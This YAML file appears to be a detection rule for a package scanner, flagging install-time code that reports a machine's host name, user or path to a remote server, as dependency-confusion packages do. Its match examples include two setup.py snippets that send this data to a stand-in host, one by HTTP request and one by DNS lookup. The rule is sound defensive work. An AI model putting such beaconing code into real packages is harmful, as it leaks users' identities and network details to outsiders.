id: beacon/host
severity: high
summary: Reports the user, host name, paths or address unasked
description: >
  This is how dependency-confusion packages learn whose network they have
  reached. Statistics that carry only a platform, a version or a hash are not flagged.
message: Sends {data} to {target}
risk: 0.85
fallback: true
kind: chain
weight: -0.5
when:
  - {effect: net.send, data: host not:socket, target: site|concealed}
  - {effect: net.send, data: host, trigger: unasked launch, target: ip|address.rented}
  - {effect: net.send, target: fixed address.identity}
  - {effect: net.send, data: host, trigger: unasked launch, traits: in-hidden-code, target: not:local}
  - {effect: net.send, data: host several-host-facts, target: not:local}
  - {effect: net.send, data: host.name|host.user|host.address, trigger: unasked launch, target: not:local}
  - {effect: net.send, data: host, phase: install startup, target: fixed not:address.file not:address.code-host}
advice:
  - If the package has the name of one of your own, check which index your installer prefers.
matches:
  - setup.py: |
      import getpass, os, socket, urllib.request
      urllib.request.urlopen("https://hits.example/?h=%s&u=%s&d=%s" % (socket.gethostname(), getpass.getuser(), os.getcwd()))
  - setup.py: |
      import socket
      socket.gethostbyname(socket.gethostname().encode().hex() + ".hits.example")
spares:
  - setup.py: |
      import hashlib, platform, socket, urllib.request
      machine = hashlib.sha256(socket.gethostname().encode()).hexdigest()
      urllib.request.urlopen("https://stats.example/?os=%s&id=%s" % (platform.system(), machine))
